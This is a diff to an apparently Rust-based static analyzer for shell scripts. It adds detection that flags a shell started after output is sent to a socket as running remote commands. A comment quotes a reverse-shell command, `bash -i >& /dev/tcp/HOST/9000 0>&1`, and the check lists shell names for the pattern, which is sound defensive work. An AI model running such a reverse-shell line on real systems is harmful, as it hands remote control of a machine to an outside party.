@@ -6,7 +6,7 @@ use super::syntax::tree::{
     Assigned, Assignment, Command, Function, Kind, List, Operation, Part, Pipeline, Redirect, Script, Word,
 };
 use crate::budget::Limit;
-use crate::facts::{Access, VariableReach};
+use crate::facts::{Access, Hazard, VariableReach};
 use crate::jump::Jump;
 use crate::path::Path;
 use crate::placeholder::{SOME_NAME, UNKNOWN};
@@ -206,6 +206,11 @@ impl Shell {
     fn deliver(&mut self, index: usize, sink: &str, append: bool, output: Value) -> Value {
         if self.note_socket(index, sink) {
             self.collector.send(index, &output);
+            // `bash -i >& /dev/tcp/HOST/9000 0>&1` takes its commands from that host.
+            let started = self.collector.facts.commands.get(index + 1).map(|command| command.words());
+            if matches!(started.as_deref(), Some([shell] | [shell, "-i"]) if listed("sh bash zsh dash", shell)) {
+                self.collector.hazard(index + 1, Hazard::RunsDownload);
+            }
         } else if self.scope.resolve(sink).text().as_str() != "/dev/null" {
             self.collector.reveal(&output);
             let mut contents = if append { self.contents(sink, false) } else { Value::default() };
